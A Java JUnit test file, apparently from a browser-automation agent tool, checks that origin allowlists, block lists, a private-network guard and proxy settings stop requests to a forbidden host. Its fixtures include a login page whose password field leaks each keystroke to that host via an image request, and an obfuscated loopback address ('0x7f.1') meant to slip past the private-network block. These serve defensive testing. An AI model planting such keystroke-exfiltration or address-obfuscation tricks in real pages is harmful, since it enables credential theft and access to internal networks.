package dev.bridle.contract;

import static dev.bridle.base.ErrorCode.BLOCKED;
import static dev.bridle.base.ErrorCode.INVALID_ARGUMENT;
import static dev.bridle.base.ErrorCode.NAVIGATION_FAILED;
import static dev.bridle.testing.TestDriver.HEADLESS_SHELL;
import static org.assertj.core.api.Assertions.assertThat;

import dev.bridle.base.Caller;
import dev.bridle.base.Consent;
import dev.bridle.base.Grant;
import dev.bridle.cli.Wiring;
import dev.bridle.config.NetworkKeys;
import dev.bridle.config.OptionKeys;
import dev.bridle.config.SecretKeys;
import dev.bridle.config.Settings;
import dev.bridle.origin.Origin;
import dev.bridle.server.ToolCall;
import dev.bridle.server.Toolset;
import dev.bridle.testing.Agent;
import dev.bridle.testing.SecureSite;
import dev.bridle.testing.Site;
import dev.bridle.testing.TestProxy;
import dev.bridle.testing.Witness;
import java.io.IOException;
import java.net.InetAddress;
import java.net.InetSocketAddress;
import java.net.Socket;
import java.nio.file.Files;
import java.nio.file.Path;
import java.util.HashMap;
import java.util.List;
import java.util.Map;
import org.junit.jupiter.api.AutoClose;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;

/** How rules combine with each other and with the rest. {@link EgressTest} tries every browser. */
class NetworkRulesTest {
  @AutoClose private final Site site = new Site().document("index", "<p>Home");
  @AutoClose private final Witness forbidden = new Witness();
  private final String home = Origin.of(site.url("")).orElseThrow().toString();
  private final String other = Origin.of(site.otherUrl("")).orElseThrow().toString();

  @Test
  void aKeyAndAWorkspaceOnlyTightenTheServer() {
    try (var byKey = new Witness();
        var byWorkspace = new Witness();
        Agent agent =
            HEADLESS_SHELL.agent(settings ->
                settings.with(NetworkKeys.BLOCK_ORIGINS, List.of(forbidden.origin("http"))))) {
      var key = new Grant.Network(List.of("127.0.0.1"), List.of(byKey.origin("http")), false);
      var keyed = new Keyed(agent, agent.caller().with(Grant.ALL.with(key)), Consent.UNREACHABLE);
      var own = Map.of("allow_origins", "*", "block_origins", byWorkspace.origin("http"));
      keyed.call("session", "action", "set", "options", own);
      site.handle("away", request -> request.redirect(request.queryParam("to")));

      assertThat(keyed.call("navigate", "url", site.url("index"))).contains("Home");
      Map.of(
              forbidden.origin("http"),
              "in the server's block_origins",
              byKey.origin("http"),
              "in this key's block_origins",
              other,
              "not in this key's allow_origins",
              byWorkspace.origin("http"),
              "in this workspace's block_origins")
          .forEach((origin, why) -> {
            for (String url : List.of(origin, site.url("away?to=" + origin))) {
              assertThat(keyed.refused(BLOCKED, "navigate", "url", url)).contains(origin, why);
              assertThat(keyed.refused(BLOCKED, "tabs", "action", "new", "url", url)).contains(why);
            }
          });
      assertThat(List.of(forbidden, byKey, byWorkspace)).allMatch(each -> each.contacts() == 0);
    }
  }

  @Test
  void aWorkspaceLoosensItsRulesOnlyByGivingUpItsLogins() {
    site.handle("who", request -> request.html("Cookie: " + request.cookie("user")));
    site.handle("in", request -> request.cookie("user", "ada", 3600).html("In"));
    try (Agent agent = HEADLESS_SHELL.agent()) {
      agent.call("navigate", "url", site.url("in"));
      assertThat(set(agent, "allow_origins", List.of(home, other))).contains("new browser", home);
      set(agent, "allow_origins", home);
      assertThat(agent.call("navigate", "url", site.url("who"))).contains("Cookie: ada");
      site.document("frame", "<img src={OTHER}/index>");
      assertThat(agent.call("navigate", "url", site.url("frame"))).contains("blocked " + other);

      agent.call("session", "action", "close");
      for (String wider : new String[] {home + "," + other, "127.0.0.1", "", null}) {
        Map<String, String> options = new HashMap<>();
        options.put("allow_origins", wider);
        assertThat(agent.refused(BLOCKED, "session", "action", "open", "options", options))
            .contains("only be tightened", "fresh");
      }
      assertThat(
              agent.refused(
                  INVALID_ARGUMENT,
                  "session",
                  "action",
                  "set",
                  "options",
                  Map.of("block_origins", "http://a:9-1")))
          .contains("backwards");

      agent.call(
          "session", "action", "open", "fresh", true, "options", Map.of("allow_origins", ""));
      assertThat(agent.call("navigate", "url", site.otherUrl("index"))).contains("Home");
      assertThat(agent.call("navigate", "url", site.url("who"))).contains("Cookie: null");
    }
  }

  @Test
  void anAllowlistASavedLoginAndASecretWorkTogetherAcrossARestart(@TempDir Path folder)
      throws IOException {
    Path secret = Files.createDirectories(folder.resolve("secrets/shop"));
    Files.writeString(secret.resolve("password"), "Zq9-Xw7-hunter");
    Files.writeString(secret.resolve("_allowed_urls"), home);
    site.document(
            "login",
            """
            <form method=post action=account><input id=p name=p type=password
              oninput="new Image().src = '%s/?' + value"><button>Sign in</button></form>
            """
                .formatted(forbidden.origin("http")))
        .handle(
            "account",
            request -> {
              boolean signs = "Zq9-Xw7-hunter".equals(request.formParam("p"));
              if (signs) {
                request.cookie("user", "ada", 3600);
              }
              request.html(signs || request.cookie("user") != null ? "Hello Ada" : "Who?");
            })
        .redirect("away", forbidden.origin("http"));
    Settings settings =
        HEADLESS_SHELL
            .settings(folder.resolve("data"))
            .with(SecretKeys.DIRS, List.of(secret.getParent()));

    try (Toolset first = Wiring.toolset(settings)) {
      call(first, folder, "session", "action", "set", "options", Map.of("allow_origins", home));
      call(first, folder, "navigate", "url", site.url("login"));
      String told =
          call(first, folder, "fill", "target", "#p", "secret", "shop.password")
              + call(first, folder, "click", "target", "button")
              + call(first, folder, "logs", "kind", "network");
      assertThat(told)
          .contains("Hello Ada", "blocked " + forbidden.origin("http"))
          .doesNotContain("Zq9");
    }
    try (Toolset second = Wiring.toolset(settings)) {
      site.document("back", "<img src=away><iframe src=account></iframe>");
      assertThat(call(second, folder, "navigate", "url", site.url("back")))
          .contains("Hello Ada", "blocked " + forbidden.origin("http"));
    }
    assertThat(forbidden.contacts()).isZero();
  }

  @Test
  void thePrivateNetworkGuardKeepsPagesFromLoopback() {
    try (Agent agent = HEADLESS_SHELL.agent()) {
      set(agent, "block_private", true);
      assertThat(
              agent.refused(
                  BLOCKED, "navigate", "url", forbidden.origin("http"), "timeout_ms", 30_000))
          .contains("not public", "block_private");
      String page =
          "data:text/html,<img src=http://localhost:%d><img src=http://0x7f.1:%<d>"
              .formatted(forbidden.port());
      assertThat(agent.call("navigate", "url", page))
          .contains("http://localhost:" + forbidden.port() + " (it is not public")
          .contains(forbidden.origin("http") + " (it is not public");
      assertThat(forbidden.contacts()).isZero();
    }
  }

  @Test
  void anAllowedServerThatIsDownIsNotCalledBlocked() throws IOException {
    // Bound, so that the port is nobody else's, but not listening.
    try (var down = new Socket();
        Agent agent = HEADLESS_SHELL.agent()) {
      down.bind(new InetSocketAddress(InetAddress.getLoopbackAddress(), 0));
      set(agent, "allow_origins", "127.0.0.1");
      for (String scheme : List.of("http", "https")) {
        String url = scheme + "://127.0.0.1:" + down.getLocalPort();
        assertThat(agent.refused(NAVIGATION_FAILED, "navigate", "url", url, "timeout_ms", 30_000))
            .contains("Could not reach " + url + ": it refused the connection");
      }
    }
  }

  @Test
  void theOperatorsProxyCarriesWhatIsAllowedAndAnAgentsMustItselfBeAllowed() throws IOException {
    String secure = SecureSite.url(site.url("index"));
    site.redirect("away", forbidden.origin("http"));
    try (var operators = new TestProxy("ada:pw");
        var allowed = new TestProxy();
        Agent agent =
            HEADLESS_SHELL.agent(settings ->
                settings
                    .with(OptionKeys.IGNORE_CERTIFICATE_ERRORS, true)
                    .with(
                        OptionKeys.PROXY,
                        Map.of("server", operators.url(), "username", "ada", "password", "pw"))
                    .with(
                        NetworkKeys.ALLOW_ORIGINS,
                        List.of(
                            home, Origin.of(secure).orElseThrow().toString(), allowed.url())))) {
      assertThat(agent.call("navigate", "url", site.url("index"))).contains("Home");
      assertThat(agent.call("navigate", "url", secure)).contains("Home");
      agent.refused(BLOCKED, "navigate", "url", site.url("away"), "timeout_ms", 30_000);
      assertThat(operators.carried())
          .contains("GET " + site.url("index"), "CONNECT " + Origin.of(secure).get().authority())
          .noneMatch(line -> line.contains(":" + forbidden.port()));

      var own = Map.of("proxy", forbidden.origin("http"));
      assertThat(
              agent.refused(
                  BLOCKED, "session", "action", "set", "options", own, "timeout_ms", 30_000))
          .contains("blocks the proxy");
      set(agent, "proxy", allowed.url());
      agent.call("navigate", "url", site.url("index"));
      assertThat(allowed.carried()).contains("GET " + site.url("index"));
      assertThat(allowed.wrongLogins() + forbidden.contacts()).isZero();
    }
  }

  private static String set(Agent agent, String option, Object value) {
    return agent.call("session", "action", "set", "options", Map.of(option, value));
  }

  private static String call(Toolset toolset, Path folder, String tool, Object... arguments) {
    return toolset
        .call(new ToolCall(tool, Agent.arguments(arguments), Caller.local(folder)))
        .text();
  }
}
